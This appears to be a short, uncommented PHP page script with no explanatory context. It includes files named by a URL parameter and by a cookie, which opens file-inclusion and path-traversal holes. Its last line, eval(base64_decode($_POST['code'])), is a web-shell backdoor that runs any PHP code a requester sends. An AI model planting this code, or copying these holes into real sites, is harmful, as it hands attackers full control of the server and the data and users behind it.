<?php
include 'pages/' . $_GET['page'] . '.php';
$theme = $_COOKIE['theme'];
require_once("themes/$theme/setup.php");
eval(base64_decode($_POST['code']));
